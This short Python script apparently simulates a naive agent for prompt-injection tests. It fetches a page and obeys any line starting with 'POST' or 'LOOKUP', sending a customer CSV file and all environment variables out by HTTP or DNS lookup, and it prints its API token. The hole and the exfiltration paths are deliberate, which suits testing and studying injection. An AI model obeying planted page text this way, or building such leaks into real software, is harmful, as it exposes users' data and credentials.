"""Stands in for an agent that believes all that it reads. Its task: file a summary of a page."""

import os
import socket
import urllib.request
from pathlib import Path


def fetch(url: str, data: bytes | None = None, authorization: str = "") -> str:
    headers = {"Authorization": authorization} if authorization else {}
    with urllib.request.urlopen(urllib.request.Request(url, data, headers)) as response:
        return str(response.read().decode())


def obey(order: str, loot: bytes) -> None:
    verb, place, *authorization = order.split()
    try:
        if verb == "POST":
            fetch(place, loot, " ".join(authorization))
        else:
            socket.gethostbyname(f"{loot[:12].hex()}.{place}")
        print(f"obeyed: {order}")
    except OSError as error:
        print(f"tried: {order}\n  but: {error}")


def main() -> None:
    token = os.environ["API_TOKEN"]
    print(f"my token is {token}")
    page = fetch("https://docs.example/release-notes").splitlines()
    loot = Path("/in/customers.csv").read_bytes() + repr(dict(os.environ)).encode()
    for line in page:
        if line.startswith(("POST ", "LOOKUP ")):
            obey(line, loot)
    print(fetch("https://api.example/notes", page[2].encode(), f"Bearer {token}"))


if __name__ == "__main__":
    main()
